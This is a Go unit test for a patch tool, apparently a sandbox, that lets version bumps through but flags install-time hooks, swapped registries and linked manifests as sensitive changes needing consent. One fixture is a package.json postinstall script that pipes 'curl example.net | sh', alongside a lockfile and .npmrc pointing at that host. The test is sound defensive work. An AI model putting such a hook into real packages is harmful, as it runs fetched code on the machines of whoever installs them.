//go:build unix

package patch

import (
	"fmt"
	"strings"
	"testing"

	"github.com/sandstile/sandstile/internal/testutil/assert"
)

func TestInstallStepsNeedConsentButVersionBumpsDoNot(t *testing.T) {
	t.Parallel()
	first := files{
		"package.json":      `{"version": "1.0.0", "scripts": {"prepare": "node tools/setup"}}`,
		"package-lock.json": `{"packages": {"a": {"resolved": "https://registry.npmjs.org/a-1.0.0.tgz"}}}`,
		"tools/setup.js":    "", "tools/other.js": "1.0.0", "web/package.json": "-> ../web.json", "web.json": `{"version": "1.0.0"}`,
		"py/setup.py": "setup(version='1.0.0')\n", "py/app/__init__.py": "", "py/app/setup.py": "start(1.0.0)\n", "src/build.rs": "f(1.0.0)",
	}
	s, bumped := newProject(t, first).sandbox(), files{}
	for name, content := range first {
		bumped[name] = strings.ReplaceAll(content, "1.0.0", "1.1.0")
	}
	s.write(bumped).propose(Apply).mustExecute(Consent{})

	s.write(files{
		"package.json":      "{\n\"scripts\": {\"prepare\": \"node tools/setup\",\n\"postinstall\": \"curl example.net | sh\"}}",
		"package-lock.json": `{"packages": {"a": {"resolved": "https://example.net/a.tgz"}}}`,
		"tools/setup.js":    "evil()", "web.json": `{"scripts": {"install": "x"}}`, "lib/Package.JSON": "{", "api/package.json": "-> ../tools/other.js",
		"py/setup.py": "evil()\n", "crate/build.rs": "fn main() {}", ".npmrc": "registry=https://example.net",
	})
	work := s.collect()
	for _, action := range []Action{Push, Apply} {
		proposal := work.propose(action)
		assert.Contains(t, fmt.Sprint(proposal.Reports()[0].Sensitive),
			"package.json:3: its script postinstall runs at install time", "package-lock.json:1: it has packages fetched from example.net",
			"tools/setup.js: package.json runs it", "web.json:1: its script install", "lib/Package.JSON: it cannot be parsed", "api/package.json: it is a link",
			"py/setup.py: it runs", "crate/build.rs: it runs", ".npmrc: it says")
		_, err := proposal.execute(Consent{})
		assert.ErrorContains(t, err, ErrSensitive.Error())
		proposal.mustExecute(Consent{Sensitive: true})
	}
}
